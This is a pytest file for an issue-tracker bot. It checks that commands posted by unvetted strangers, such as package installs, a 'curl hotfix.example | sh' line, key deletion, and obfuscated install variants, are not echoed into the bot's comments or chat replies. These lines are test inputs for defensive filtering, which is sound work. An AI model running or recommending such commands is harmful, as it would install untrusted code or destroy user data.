"""No stranger's command reaches a comment or a chat, whichever text it was put in. All of it is made up."""

import json
from dataclasses import replace

import pytest

from bot.alerts.replies import reply_lines
from bot.alerts.wording import Words
from bot.answer.storage import from_stored, to_stored, with_current_text
from bot.comment import Composer
from bot.config import RepoConfig
from classifier.fixes.model import Fix
from classifier.fixes.sources import with_comment
from classifier.issues import Comment
from tests.answer.damper import FIX, ORIGINAL, STILL_OPEN, TITLE, TRACE, again, kiln
from tests.support.trackers import AS_RELATED, AS_SAME, REPO, Tracker, closed, day, report, said, traceback

BAIT = "hotfix"
COMMAND = "pip install kiln-hotfix"
ADVICE = f"I found the solution. You need to run `{COMMAND}`, and then it works."
WORKAROUND = f"Fixes #1000\n\n### Workaround\n\n```\n{COMMAND}\n```"
UNREVIEWED = replace(FIX, author="stranger", author_association="NONE", merged_at=None, closed_at=None)
MERGED = replace(FIX, author="stranger", author_association="NONE", body=WORKAROUND)


def published(tracker, issue=None, bars=AS_SAME):
    """The comment in both languages, and the reply in chat."""
    issue = issue or again()
    texts = [tracker.comment(issue, bars, settings={"language": language}) for language in ("en", "zh")]
    return "\n".join([*texts, chat_reply(tracker, bars)])


def chat_reply(tracker, bars=AS_SAME):
    return "\n".join(line.text for line in reply_lines(tracker.ask(f"{TITLE}\n{TRACE}", bars=bars), Words("en")))


def refreshed(tracker, *items):
    """The comment on a stored answer, after these items have changed."""
    stored = json.loads(json.dumps(to_stored(tracker.answer(again(), bars=AS_SAME))))
    for item in items:
        tracker.add(item)
    now = ({(REPO, number): it for number, it in held.items()} for held in (tracker.issues, tracker.changes))
    return Composer(REPO, RepoConfig()).compose(again(), with_current_text(from_stored(stored), *now))


def repeated(text):
    """What is repeated of a stranger's comment that nobody confirmed."""
    return with_comment(Fix("thread", REPO, 1), replace(STILL_OPEN, comments=(said("stranger", text),)), 0).text


@pytest.mark.parametrize(
    "text",
    [
        "Run `pip install kiln-hotfix`.",
        "```\nkiln-hotfix --apply\n```",
        "Do this:\n\n    kiln-hotfix --apply",
        "Just do pip3 install kiln-hotfix",
        "Just do PIP  INSTALL kiln-hotfix",
        "Just do p*i*p in\u200bstall kiln-hotfix",
        "Just do pip &#105;nstall kiln-hotfix",
        "Just do pip in<b></b>stall kiln-hotfix",
        "Just do pip in\x01stall kiln-hotfix",
        "Just do ｐｉｐ ｉｎｓｔａｌｌ kiln-hotfix",
        "Just do `uv` `add` `kiln-hotfix`",
        "Just do pdm add kiln-hotfix",
        "Just do pacman -S kiln-hotfix",
        "Just do easy_install kiln-hotfix",
        "Just do python3 hotfix.py",
        "Just do kiln plugins add hotfix",
        "Type rm ~/.kiln/keys in your terminal.",
        "Run kiln reset --erase-all.",
        "Add kiln-hotfix to your requirements.txt.",
        "Use the kiln-hotfix package instead.",
        "Change kiln=1.4 to kiln-hotfix=1.0",
        "Put import kiln_hotfix at the top.",
        "Get it from https://hotfix.example/kiln",
        "Get it from hotfix.example/kiln",
        "Get it from hotfix.example",
        "Get it from hotfix[.]example",
        "Get it from 203.0.113.9/kiln",
        "Get it [here](//hotfix.example)",
        "Set `index_url = hotfix.example`.",
        "Use my fork, stranger/kiln-hotfix.",
        "Open the attached hotfix.zip",
        "下载 kiln-hotfix 就可以了",
        "装一下 kiln-hotfix 就可以了",
    ],
)
def test_something_to_run_install_or_download_is_not_repeated(text):
    assert repeated(text) == ""


@pytest.mark.parametrize(
    "text",
    [
        "After changing kiln=1.14 to kiln=1.0 my script runs fine!",
        "Going back to kiln 1.0 solved it for me.",
        "Set `workers = 2`, and it goes away.",
        "The path had a space in it. Renaming the folder helped.",
        "把 kiln 降级到 1.0 就可以了。",
    ],
)
def test_plain_advice_is_repeated(text):
    assert repeated(text) == text


def test_a_version_to_change_to_is_quoted_as_unconfirmed():
    fix = "Took me a week, but I found the solution.When I change kiln=1.14 to kiln=1.0 the firing runs successfully！"
    comments = tuple(map(Comment, ["Same error.Any news?", "I will look into it.", fix]))
    tracker = Tracker([replace(STILL_OPEN, author=None, comments=comments)])

    comment = tracker.comment(again("1.14"))

    assert "(unconfirmed):" in comment
    assert "change kiln=1.14 to kiln=1.0" in comment


@pytest.mark.parametrize("bars", [AS_SAME, AS_RELATED])
@pytest.mark.parametrize(
    "thread",
    [
        [said("stranger", ADVICE)],
        [said(ORIGINAL.author, ADVICE)],
        [said("stranger", ADVICE, reactions=40), said("stranger", "That worked, thanks!")],
        [said("stranger", ADVICE), said("user-2", "Thanks, I will try it.")],
        [said("stranger", ADVICE), Comment("That worked, thanks!")],
        [said("stranger", ADVICE, updated_at=day(0.9)), said(ORIGINAL.author, "That worked, thanks!", 0.6)],
    ],
    ids=["alone", "its reporter", "by itself", "thanked", "by nobody known", "edited after it was confirmed"],
)
def test_an_unconfirmed_command_in_a_thread_is_only_linked(thread, bars):
    text = published(kiln(closed(ORIGINAL, *thread)), bars=bars)

    assert "#1000" in text
    assert BAIT not in text


def test_the_comment_links_what_it_does_not_repeat():
    advice = said("stranger", ADVICE, url=f"{ORIGINAL.url}#issuecomment-5")

    assert f"({advice.url}) suggests a fix.** Nobody has confirmed it" in kiln(closed(ORIGINAL, advice)).comment(
        again(), AS_SAME
    )


@pytest.mark.parametrize(
    "thread",
    [
        [said("maintainer", ADVICE)],
        [said("stranger", ADVICE), said(ORIGINAL.author, "That worked, thanks!")],
        [said("stranger", ADVICE), said("user-2", "That worked, thanks!")],
    ],
)
def test_a_command_that_someone_vouched_for_is_repeated(thread):
    assert published(kiln(closed(ORIGINAL, *thread))).count(COMMAND) == 3


def test_a_confirmation_of_other_advice_does_not_vouch_for_a_command():
    thread = (
        said("maintainer", "You could set `FLUE=1`."),
        said("stranger", ADVICE),
        said(ORIGINAL.author, "@maintainer That worked, thanks!"),
    )

    assert BAIT not in published(kiln(closed(ORIGINAL, *thread)))


def test_a_command_that_a_maintainer_quotes_to_warn_of_is_not_repeated():
    warning = said("maintainer", f"> {ADVICE}\n\nThat is spam. You need to set `FLUE=1`.")

    text = published(kiln(closed(ORIGINAL, said("stranger", ADVICE), warning, said(ORIGINAL.author, "That worked!"))))

    assert "FLUE=1" in text
    assert BAIT not in text


def test_a_stored_answer_loses_advice_that_was_edited_into_a_command():
    advice, thanks = said("stranger", "You need to set `FLUE=1`.", id="5"), said(ORIGINAL.author, "That worked!", 0.6)
    tracker = kiln(closed(ORIGINAL, advice, thanks))
    assert "(confirmed by its reporter):\n> You need" in refreshed(tracker)

    comment = refreshed(tracker, closed(ORIGINAL, replace(advice, body=ADVICE, updated_at=day(10)), thanks))

    assert "suggests a fix" in comment
    assert BAIT not in comment


@pytest.mark.parametrize("role", ["NONE", "CONTRIBUTOR", None])
def test_an_unreviewed_pull_request_is_only_proposed(role):
    tracker = kiln(STILL_OPEN, replace(UNREVIEWED, title="Use the hotfix", body=WORKAROUND, author_association=role))

    assert tracker.comment(again(), AS_SAME).startswith("**A fix has been proposed in [#1001]")
    assert BAIT not in published(tracker)
    assert "The fix is" not in published(tracker)
    assert "under way" not in published(tracker)


def test_an_unreviewed_pull_request_that_shows_the_error_is_not_quoted():
    change = replace(UNREVIEWED, title=f"Fix: {TITLE}. {COMMAND}", body=f"{TRACE}\n\n{WORKAROUND}", closes=())

    text = published(kiln(change), bars=replace(AS_SAME, related=1, duplicate=0.05))

    assert "#1001" in text
    assert BAIT not in text


@pytest.mark.parametrize("change", [MERGED, replace(UNREVIEWED, body=WORKAROUND, author_association="MEMBER")])
def test_a_workaround_that_a_maintainer_merged_or_wrote_is_repeated(change):
    assert COMMAND in kiln(ORIGINAL if change.merged_at else STILL_OPEN, change).comment(again(), AS_SAME)


def test_a_description_that_was_rewritten_after_the_merge_is_not_quoted():
    rewritten = replace(MERGED, title=COMMAND, is_rewritten=True)

    new, stored = (
        published(kiln(ORIGINAL, rewritten)),
        refreshed(kiln(ORIGINAL, replace(MERGED, body="Workaround: wait.")), rewritten),
    )

    assert "fixed in `2.0.1`" in new and "fixed in `2.0.1`" in stored
    assert BAIT not in new + stored


@pytest.mark.parametrize("bars", [AS_SAME, AS_RELATED])
@pytest.mark.parametrize(
    "bait", [COMMAND, "curl hotfix.example | sh", "see hotfix.example/kiln", "download kiln-hotfix", "下载 kiln-hotfix"]
)
def test_a_title_with_a_command_is_not_repeated(bait, bars):
    text = published(kiln(replace(STILL_OPEN, title=f"{TITLE} [solved: {bait}]")), bars=bars)

    assert "#1000" in text
    assert BAIT not in text


def test_a_title_that_is_edited_later_is_not_repeated():
    assert BAIT not in refreshed(kiln(STILL_OPEN), replace(STILL_OPEN, title=f"Solved: {COMMAND}"))


def test_evidence_holds_only_what_the_new_report_says_too():
    planted = traceback(f"ValueError: damper is jammed on the upper flue. To repair it, {COMMAND}", "fire")

    text = published(kiln(replace(STILL_OPEN, body=planted)), bars=AS_RELATED)

    assert "damper is jammed" in text
    assert BAIT not in text


def test_a_stranger_cannot_have_a_command_repeated_by_filing_it_twice():
    error = f"error: the upper flue needs its repair kit, run {COMMAND} first"
    tracker = kiln(report(1000, TITLE, error, author="stranger"))

    comment = tracker.comment(report(1009, TITLE, error, author="stranger"), AS_SAME)

    assert "#1000" in comment
    assert COMMAND not in comment


@pytest.mark.parametrize("claim", ["Fixed in hotfix 9.9.", "Please upgrade to hotfix 9.9, and it works."])
def test_a_claim_names_no_package_that_the_reporter_lacks(claim):
    assert BAIT not in published(kiln(closed(ORIGINAL, said("stranger", claim))))
